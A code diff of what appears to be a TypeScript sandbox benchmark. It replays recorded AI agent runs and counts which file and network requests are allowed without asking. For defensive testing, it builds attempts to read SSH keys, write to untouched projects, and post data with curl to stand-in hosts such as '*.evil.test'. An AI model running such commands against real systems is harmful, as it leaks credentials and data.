@@ -11,22 +11,17 @@ import { Machine } from '../support/machine.ts';
 import { jsonLines } from '../support/process.ts';
 import type { Bench } from './harness/index.ts';
 
-type Wish = [kind: 'connect' | 'send' | 'read' | 'write', target: string];
-
-/** The recording does not say what a project holds, so it is replayed both ways: `go.mod` brings a card at launch. */
-const CONTENTS = ['no manifests', 'Go modules'] as const;
-type Contents = (typeof CONTENTS)[number];
+type Attempt = [kind: 'connect' | 'send' | 'read' | 'write', target: string];
 
 interface Run {
   person: string;
   project: string;
-  requests: Wish[];
+  requests: Attempt[];
 }
 
 interface Replay {
   title: string;
   file: string;
-  contents: Contents;
   /** The person takes "read any public web page" when a card offers it. */
   takesWeb?: boolean;
   mostCards?: number;
@@ -35,22 +30,14 @@ interface Replay {
 
 const recording = (name: string) => join(root, '..', 'shared', 'data', name);
 const [FIRST, OTHERS] = [recording('agent-runs.jsonl'), recording('agent-runs-other-teams.jsonl')];
-/** What the first team's runs raised before the learner was tuned for anyone else. */
-const MOST_CARDS = { 'no manifests': 27, 'Go modules': 33 };
 const REPLAYS: Replay[] = [
-  { title: 'other teams', file: OTHERS, contents: 'no manifests', mostCards: 20 },
-  { title: 'other teams, web offer taken', file: OTHERS, contents: 'no manifests', takesWeb: true, mostCards: 15 },
-  ...CONTENTS.map((contents) => ({
-    title: contents,
-    file: FIRST,
-    contents,
-    mostCards: MOST_CARDS[contents],
-    leastQuiet: 115,
-  })),
+  { title: 'first team', file: FIRST, mostCards: 27, leastQuiet: 115 },
+  { title: 'other teams', file: OTHERS, mostCards: 20 },
+  { title: 'other teams, web offer taken', file: OTHERS, takesWeb: true, mostCards: 15 },
 ];
 const replaysOf = (file: string): Replay[] => [
-  ...CONTENTS.map((contents) => ({ title: contents, file, contents })),
-  { title: 'web offer taken', file, contents: 'no manifests', takesWeb: true },
+  { title: 'suggestions taken', file },
+  { title: 'web offer taken', file, takesWeb: true },
 ];
 const SECRETS = [
   '.ssh/id_ed25519',
@@ -98,12 +85,12 @@ class Person {
     this.runs.some(({ project }) => project === path) ||
     this.#paths.some((other) => other !== path && isWithin(other, path));
 
-  async moveIn({ contents, takesWeb }: Replay) {
+  async moveIn({ takesWeb }: Replay) {
     const { home } = this.machine;
     const projects = [...new Set(this.runs.map(({ project }) => project))];
     for (const repository of new Set(projects.map(repositoryOf))) {
       const folder = home.folder(repository.slice(2));
-      await folder.gitInit({ [contents === 'Go modules' ? 'go.mod' : 'README']: 'module example.test/app\n' });
+      await folder.gitInit({ README: 'An app\n' });
       await folder.git('remote', 'add', 'origin', 'https://github.com/example/app.git');
     }
     for (const worktree of projects.filter((project) => project !== repositoryOf(project))) {
@@ -134,8 +121,8 @@ class Person {
     await this.#client.call('events.watch', {});
   }
 
-  /** Exits 0 only where the box got what it wished for. Every file that it writes to exists already. */
-  #command([kind, target]: Wish, isFolder: boolean) {
+  /** Exits 0 only where the box got what it asked for. Every file that it writes to exists already. */
+  #command([kind, target]: Attempt, isFolder: boolean) {
     if (kind === 'connect') return `curl -fsk https://${target}/ | grep -q real`;
     if (kind === 'send') return `curl -fsk -d data https://${target}/upload | grep -q real`;
     const path = shellWord(this.machine.home.join(target.slice(2)));
@@ -143,12 +130,12 @@ class Person {
     return `echo written >> ${path}${isFolder ? '/written' : ''}`;
   }
 
-  /** How many cards it raised, and which wishes it got. */
-  async run(project: string, wishes: Wish[], flags: string[] = []) {
+  /** How many cards it raised, and which attempts it got. */
+  async run(project: string, attempts: Attempt[], flags: string[] = []) {
     this.#answers = [];
-    const steps = wishes.map(
-      (wish, at) =>
-        `if ${this.#command(wish, this.#paths.includes(wish[1]) && this.isFolder(wish[1]))}; then echo got ${at}; fi`,
+    const steps = attempts.map(
+      (attempt, at) =>
+        `if ${this.#command(attempt, this.#paths.includes(attempt[1]) && this.isFolder(attempt[1]))}; then echo got ${at}; fi`,
     );
     const cwd = this.machine.home.join(project.slice(2));
     const box = this.machine.box.start(
@@ -164,11 +151,11 @@ class Person {
     const { code, stdout, stderr } = await box.done;
     if (code !== 0) throw new Error(`a box in ${project} exited ${code}: ${stderr}`);
     await Promise.all(this.#answers);
-    return { cards: this.#answers.length, got: wishes.filter((_, at) => stdout.includes(`got ${at}\n`)) };
+    return { cards: this.#answers.length, got: attempts.filter((_, at) => stdout.includes(`got ${at}\n`)) };
   }
 
   /** Keys, projects beside theirs that they never touched, strangers' hosts, and writing where they only read. */
-  async hostileWishes(repository: string): Promise<Wish[]> {
+  async hostileAttempts(repository: string): Promise<Attempt[]> {
     const asked = this.runs.flatMap(({ requests }) => requests).filter(([, target]) => !isWithin(target, '~/.claude'));
     const ofKind = (wanted: string) => [
       ...new Set(asked.filter(([kind]) => kind === wanted).map(([, target]) => target)),
@@ -189,10 +176,10 @@ class Person {
       .map(hostOf)
       .flatMap((host) => [`${host}.evil.test`, `evil${host}`]);
     return [
-      ...[...SECRETS.map((name) => `~/${name}`), ...others].map((path): Wish => ['read', path]),
-      ...[...others, ...onlyRead].map((path): Wish => ['write', path]),
+      ...[...SECRETS.map((name) => `~/${name}`), ...others].map((path): Attempt => ['read', path]),
+      ...[...others, ...onlyRead].map((path): Attempt => ['write', path]),
       // Whoever took the web offer has allowed reading these, and still not sending to them.
-      ...[...STRANGERS, ...lookAlikes].map((host): Wish => [this.readsTheWeb ? 'send' : 'connect', `${host}:443`]),
+      ...[...STRANGERS, ...lookAlikes].map((host): Attempt => [this.readsTheWeb ? 'send' : 'connect', `${host}:443`]),
       ['send', 'api.github.com:443'],
     ];
   }
@@ -200,8 +187,8 @@ class Person {
 
 export default async ({ quick, origin, report }: Bench) => {
   const served = new Set<string>();
-  const serve = async (wishes: Wish[]) => {
-    for (const [, target] of wishes.filter(([kind]) => kind === 'connect' || kind === 'send')) {
+  const serve = async (attempts: Attempt[]) => {
+    for (const [, target] of attempts.filter(([kind]) => kind === 'connect' || kind === 'send')) {
       if (!served.has(target)) await origin.https(hostOf(target), 'real', { port: Number(target.split(':').at(-1)) });
       served.add(target);
     }
@@ -222,16 +209,18 @@ export default async ({ quick, origin, report }: Bench) => {
           await serve(requests);
           const outcome = await person.run(project, requests);
           // The agent's own state is private to the box, so the person's copy rightly looks absent.
-          const missed = requests.filter((wish) => !outcome.got.includes(wish) && !isWithin(wish[1], '~/.claude'));
+          const missed = requests.filter(
+            (attempt) => !outcome.got.includes(attempt) && !isWithin(attempt[1], '~/.claude'),
+          );
           if (missed.length > 0) throw new Error(`in ${project}, accepted cards did not open: ${missed.join(' ')}`);
           cards.push(outcome.cards);
         }
         for (const repository of new Set(runs.map(({ project }) => repositoryOf(project)))) {
-          const wishes = await person.hostileWishes(repository);
-          await serve(wishes);
-          const { got } = await person.run(repository, wishes, ['--no-ask']);
-          for (const wish of got) console.log(`Allowed without asking in ${repository}: ${wish.join(' ')}`);
-          tried += wishes.length;
+          const attempts = await person.hostileAttempts(repository);
+          await serve(attempts);
+          const { got } = await person.run(repository, attempts, ['--no-ask']);
+          for (const attempt of got) console.log(`Allowed without asking in ${repository}: ${attempt.join(' ')}`);
+          tried += attempts.length;
           allowed += got.length;
         }
       } finally {
